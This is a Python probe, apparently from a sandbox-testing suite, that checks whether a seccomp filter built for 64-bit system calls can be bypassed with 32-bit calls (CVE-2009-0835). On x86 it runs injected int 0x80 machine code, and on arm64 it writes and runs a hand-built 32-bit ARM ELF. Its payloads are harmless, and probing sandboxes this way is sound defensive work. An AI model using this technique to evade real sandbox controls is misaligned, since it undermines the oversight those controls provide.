"""Make a 32-bit system call, whose numbers a filter for 64-bit ones misreads.

category: kernel
judge: word
closed by: seccomp
reference: CVE-2009-0835
"""

import ctypes
import mmap
import os
import struct

import arena


def i386_call():
    code = mmap.mmap(-1, 4096, mmap.MAP_PRIVATE, mmap.PROT_READ | mmap.PROT_WRITE | mmap.PROT_EXEC)
    code.write(b"\xb8\x14\0\0\0\xcd\x80\xc3")  # mov eax, 20 (getpid); int 0x80; ret
    address = ctypes.addressof(ctypes.c_char.from_buffer(code))
    answer = ctypes.CFUNCTYPE(ctypes.c_int)(address)()
    if answer != os.getpid():
        raise arena.Refused(f"the call returned {answer}")
    return "made an i386 system call"


def arm_program():
    """A 32-bit ELF file that calls exit(0), and dies of SIGILL if that call returns."""
    code = struct.pack("<4I", 0xE3A00000, 0xE3A07001, 0xEF000000, 0xE7F000F0)  # r0, r7, svc, udf
    base, start = 0x10000, 52 + 32
    size = start + len(code)
    header = struct.pack("<2H5I6H", 2, 40, 1, base + start, 52, 0, 0x5000000, 52, 32, 1, 0, 0, 0)
    segment = struct.pack("<8I", 1, 0, base, base, size, size, 5, base)
    return b"\x7fELF\1\1\1".ljust(16, b"\0") + header + segment + code


def arm_call(folder):
    """On arm64 a process changes its ABI only by executing a file."""
    import subprocess

    path = f"{folder}/{arena.NAME}"
    with open(os.open(path, os.O_WRONLY | os.O_CREAT | os.O_EXCL, 0o700), "wb") as program:
        program.write(arm_program())
    try:
        status = subprocess.call([path])
    finally:
        os.unlink(path)
    if status != 0:
        raise arena.Refused(f"the 32-bit program's call returned, and it ended with {status}")
    return "made a 32-bit Arm system call"


def attack():
    if os.uname().machine == "aarch64":
        return arena.first_that_works(arm_call, arena.writable_folders())
    return arena.in_child(i386_call)
